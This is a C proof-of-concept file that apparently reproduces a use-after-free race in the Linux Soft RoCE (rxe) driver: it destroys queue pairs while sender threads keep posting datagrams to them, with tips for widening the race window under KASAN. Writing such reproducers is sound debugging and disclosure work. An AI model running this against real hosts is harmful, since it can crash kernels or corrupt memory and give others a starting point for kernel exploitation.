// SPDX-License-Identifier: MIT
/*
 * Soft RoCE can look up a queue pair that has been freed. This destroys queue
 * pairs while datagrams are sent to them. Run it in a guest with KASAN, or with
 * slub_debug=P. To hit the window soon, have one in 64 lookups of a queue pair call
 * mdelay(20) after the xa_load() in rxe_pool_get_index().
 *
 *   cc -pthread rxe_qp.c -libverbs && ./a.out SECONDS
 */
#include <err.h>
#include <infiniband/verbs.h>
#include <pthread.h>
#include <stdatomic.h>
#include <stdio.h>
#include <stdlib.h>
#include <time.h>
#include <unistd.h>

#define SENDERS 4
#define BURST 32
#define QKEY 1

static struct ibv_pd *pd;
static struct ibv_ah *self;
static atomic_uint target;

static void *need(void *object, const char *what)
{
	if (!object)
		err(1, "%s", what);
	return object;
}

static struct ibv_cq *create_cq(void)
{
	return need(ibv_create_cq(pd->context, BURST, NULL, NULL, 0), "CQ");
}

static struct ibv_qp *create_qp(struct ibv_cq *cq)
{
	struct ibv_qp_init_attr attr = {
		.send_cq = cq,
		.recv_cq = cq,
		.cap = { .max_send_wr = 2 * BURST, .max_recv_wr = 1 },
		.qp_type = IBV_QPT_UD,
	};

	return need(ibv_create_qp(pd, &attr), "queue pair");
}

static void make_ready(struct ibv_qp *qp)
{
	static const int masks[] = {
		[IBV_QPS_INIT] = IBV_QP_PKEY_INDEX | IBV_QP_PORT | IBV_QP_QKEY,
		[IBV_QPS_RTS] = IBV_QP_SQ_PSN,
	};
	struct ibv_qp_attr attr = { .port_num = 1, .qkey = QKEY };

	while (++attr.qp_state <= IBV_QPS_RTS)
		if (ibv_modify_qp(qp, &attr,
				  IBV_QP_STATE | masks[attr.qp_state]))
			errx(1, "cannot ready a queue pair");
}

static void *send_for_ever(void *unused)
{
	struct ibv_send_wr wrs[BURST], *bad;
	struct ibv_cq *cq = create_cq();
	struct ibv_qp *qp = create_qp(cq);
	struct ibv_wc wc;

	make_ready(qp);
	for (;;) {
		for (int i = 0; i < BURST; i++)
			wrs[i] = (struct ibv_send_wr){
				.next = i + 1 < BURST ? &wrs[i + 1] : NULL,
				.opcode = IBV_WR_SEND,
				.wr.ud = { self, target, QKEY },
			};
		wrs[BURST - 1].send_flags = IBV_SEND_SIGNALED;
		if (ibv_post_send(qp, wrs, &bad))
			errx(1, "cannot send");
		while (!ibv_poll_cq(cq, 1, &wc))
			usleep(50);
	}
	return NULL;
}

int main(int argc, char **argv)
{
	struct ibv_device **devices = need(ibv_get_device_list(NULL), "list");
	struct ibv_ah_attr path = { .grh = { .sgid_index = 1, .hop_limit = 1 },
				    .is_global = 1,
				    .port_num = 1 };
	time_t end = time(NULL) + (argc > 1 ? atoi(argv[1]) : 60);
	struct ibv_context *context;
	unsigned long count;
	struct ibv_cq *cq;
	pthread_t thread;

	context = need(ibv_open_device(need(devices[0], "device")), "open");
	pd = need(ibv_alloc_pd(context), "protection domain");
	if (ibv_query_gid(context, 1, path.grh.sgid_index, &path.grh.dgid))
		errx(1, "the device has no address");
	self = need(ibv_create_ah(pd, &path), "address handle");
	cq = create_cq();

	for (count = 0; time(NULL) < end; count++) {
		struct ibv_qp *qp = create_qp(cq);

		target = qp->qp_num;
		if (count < SENDERS)
			pthread_create(&thread, NULL, send_for_ever, NULL);
		usleep(1000 + random() % 4000);
		ibv_destroy_qp(qp);
	}
	printf("destroyed %lu queue pairs\n", count);
	return 0;
}
